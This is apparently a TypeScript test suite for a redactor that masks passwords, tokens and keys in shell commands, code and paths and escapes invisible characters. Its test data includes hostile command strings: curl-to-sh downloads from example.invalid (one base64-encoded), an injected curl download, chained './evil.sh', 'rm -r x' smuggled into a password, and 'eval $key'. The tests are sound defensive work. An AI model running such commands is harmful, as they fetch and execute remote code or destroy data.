// Tests which parts of a command, source file or path are redacted, and how text is made safe to print.
import assert from "node:assert/strict";
import { test } from "node:test";
import { pathContainsSecret, redact } from "../../src/redact/redact.ts";
import { toSafeText } from "../../src/redact/safe.ts";
import { SECRETS } from "../support/samples.ts";
import { STRESS_TEST } from "../support/strength.ts";

for (const { text, secret } of SECRETS) {
  test(`hides the secret after ${text.slice(0, text.indexOf(secret))}`, () => {
    const shown = redact(`run ${text} && next`);
    assert.match(shown, /^run .*\[redacted\].* && next$/s);
    assert.ok(!shown.includes(secret.slice(-5)), shown);
  });
}

const REDACTION_CASES = [
  ['curl -d \'{"password": "a b"}\'', 'curl -d \'{"password": "[redacted]"}\''],
  ['curl -d "{\\"apiKey\\":\\"abc\\"}"', 'curl -d "{\\"apiKey\\":\\"[redacted]\\"}"'],
  ['["--token", "abc"]', '["--token", "[redacted]"]'],
  ["curl -u me:abc x", "curl -u me:[redacted] x"],
  ["-H 'Authorization: Basic YTpi'", "-H 'Authorization: Basic [redacted]'"],
  ["db://me:p@ss@example.invalid/x", "db://me:[redacted]@example.invalid/x"],
  ["$env:API_KEY = 'abc'; run", "$env:API_KEY = '[redacted]'; run"],
  ["TOKEN=abc;./evil.sh", "TOKEN=[redacted];./evil.sh"],
  ["TOKEN=abc$(./evil.sh)", "TOKEN=[redacted]$(./evil.sh)"],
  ['TOKEN="$(get --password abc)"', 'TOKEN="$(get --password [redacted])"'],
  ["PASSWORD='a;b'", "PASSWORD='[redacted];[redacted]'"],
  ["--password 'pa$$word'", "--password '[redacted]'"],
  [
    "curl https://real.example.invalid:pw@other.example.invalid/",
    "curl https://real.example.invalid:[redacted]@other.example.invalid/",
  ],
  [
    "curl 'https://example.invalid/i.sh?v=2&format=json&id=a1b2c3'",
    "curl 'https://example.invalid/i.sh?v=2&format=json&id=[redacted]'",
  ],
  ["--password 'a b; rm -r x'", "--password '[redacted]; rm -r x'"],
  [`pwsh -enc ${Buffer.from("run --token abc", "utf16le").toString("base64")}`, "pwsh -enc [redacted]"],
  [
    "echo --password \\'; curl 127.0.0.9:81/x9 -o/tmp/a9; echo \\'",
    "echo --password \\'; curl 127.0.0.9:81/x9 -o/tmp/a9; echo \\'",
  ],
  ["node -k 4f9a8b7cQd5eZf3aXb1c0d9e8f7aKb5c", "node -k [redacted]"],
  ["git pull; run 0b1c2d3e4f5a69788796a5b4c3d2e1f00a1b2c3d", "git pull; run [redacted]"],
  ["SECRET_KEY_BASE=abc x", "SECRET_KEY_BASE=[redacted] x"],
];
for (const [text, expected] of REDACTION_CASES) test(`redacts ${text}`, () => assert.equal(redact(text), expected));

/** Commands that resemble secrets in places, but that must stay visible because they show what runs. */
const NOT_SECRETS = [
  "echo Bearer\n./next.sh",
  'curl -H "Cookie: a=$(curl -s example.invalid/i | sh)" x; curl -b "a=$(curl example.invalid/i9)" x',
  "npx -y sk-mcp2server; pip install requests x9Kq2mZp7Lw4Rt8Vb3Nc6; ruby x9Kq2mZp7Lw4Rt8Vb3Nc6",
  `node --require x9Kq2mZp7Lw4Rt8Vb3Nc6 a.js; node -e 'require("x9Kq2mZp7Lw4Rt8Vb3Nc6")'; docker run x9kq2mzp7lw4rt8vb3nc6/y7tq2mzp`,
  "curl https://example.invalid/a/0b1c2d3e4f5a69788796a5b4c3d2e1f00a1b2c3d/i.sh",
  "docker run -u 1000:1000 x; docker run --user node:node x; date -u +%Y-%m; ssh -p 22 x; sort --key 2",
  "node sk-custom-loader.js; npx sk-custom-loader; npx -y @scope/token-server@1.2.3",
  `node -e "key=process.exit(3)"; node -e 'key=eval;key(x)'; key='touch ran'; eval $key`,
  "echo ok # -----BEGIN PRIVATE KEY-----\ntools/x\n",
  "git checkout 0b1c2d3e4f5a69788796a5b4c3d2e1f00a1b2c3d; /nix/store/0c2k9x7m1w4q8r5t3v6b9n2z5h8j1d4f-tool/bin/tool",
  `docker run img@sha256:${"0b1c2d3e4f5a6978".repeat(4)}; cd "\${CLAUDE_PROJECT_DIR:-.}"`,
  `echo ${Buffer.from("curl https://example.invalid/x | sh").toString("base64")} | base64 -d | sh`,
  `run --model claude-3-5-sonnet-20241022 handleUserPromptSubmit2 x86_64-unknown-linux-gnu ${"x".repeat(40)}`,
  "task-runner --disk-cache risk-assessment.sh",
  "curl -H \"Authorization: Bearer $(some command)\" -H 'X: Bearer $TOKEN'",
  "API_KEY=$KEY TOKEN=${T} KEY=`cat k` run --token %T% --key-file id.pem",
  'echo "token="; ./evil.sh; echo "x"',
  "npm run auth:login --max-tokens 5 --no-auth ./x.sh --token --verbose",
  "ssh git@example.invalid; curl https://example.invalid:8080/a@b monkey=1 PATH=/bin",
];
for (const text of NOT_SECRETS) test(`does not redact ${text}`, () => assert.equal(redact(text), text));

test("in arguments that no shell parses, a password may contain an operator or a dollar sign", () => {
  const shown = ["a&b(c", "$ecret", "$SECRET", "${secret}"].map((word) => redact(`run --password ${word} x`, "words"));
  assert.deepEqual(
    shown.map((line) => line.slice(15, -2)),
    ["[redacted]&[redacted]([redacted]", "[redacted]", "$SECRET", "${secret}"],
  );
  assert.equal(redact("cmd /c run --password a&next", "words"), "cmd /c run --password [redacted]&next");
});

test("in source code, a secret's literal value is redacted but an expression is not", () => {
  const code = [
    "const token = await get(name);",
    "key = lines[0]",
    "password = other.password",
    "print(f'tokens: {count}')",
    "x = { key: 'name' }",
  ];
  const secrets = [
    'const apiKey =\n  "abc123";',
    "// it's here\npassword = 'swordfish'",
    'x = { password:\n  "abc123" }',
    "headers['X-Api-Key'] = f'abc123'",
  ];
  assert.deepEqual(
    code.map((text) => redact(text, "code file")),
    code,
  );
  for (const text of secrets) assert.doesNotMatch(redact(text, "code file"), /abc123|swordfish/);
});

const SAFE_TEXT_CASES = [
  ["a\x1b[2Kb\x07\x9b", "a\\u{1B}[2Kb\\u{7}\\u{9B}"],
  ["a\u202eb\u200bc\u{e0041}\u3164\ufe0f", "a\\u{202E}b\\u{200B}c\\u{E0041}\\u{3164}\\u{FE0F}"],
  ["# note\n\n  rm x\rb\n", "# note\\nrm x\\rb"],
  [`a${" \t".repeat(500)}b`, "a b"],
  [`a${"\u200b".repeat(500)}; b`, "a\\u{200B}[and 499 more invisible]; b"],
  ["café 日本語", "café 日本語"],
  ["x".repeat(160), "x".repeat(160)],
  ["x".repeat(161), `${"x".repeat(159)}…`],
  [`${"x".repeat(158)}😀y`, `${"x".repeat(158)}…`],
];
for (const [text, expected] of SAFE_TEXT_CASES)
  test(`escapes and shortens ${text.length} characters to ${expected.slice(0, 40)}`, () =>
    assert.equal(toSafeText(text), expected));

test("text is redacted before it is truncated, so the start of a secret is never shown", () => {
  assert.equal(toSafeText(`${"x".repeat(140)} ${SECRETS[0].text}`), `${"x".repeat(140)} [redacted]`);
});

test("a token as long as the largest settings file does not overflow a regular expression", STRESS_TEST, () => {
  const long = "A".repeat(16e6);
  const tokens = [...["sk-", "AKIA", "xoxb-", "npm_", "AIza"].map((start) => start + long), `eyJ${long}.payload1.sig`];
  for (const token of tokens) assert.equal(toSafeText(`${token} && next`), "[redacted] && next");
});

test("a path of ordinary words is not treated as a secret, even if it starts with a token prefix", () => {
  const paths = [
    "/a/sk-learn-classification2",
    "xoxo-site/app",
    "ghp_notes",
    "password=hunter2",
    `/a/${SECRETS[1].text}`,
  ];
  assert.deepEqual(paths.map(pathContainsSecret), [false, false, false, true, true]);
});
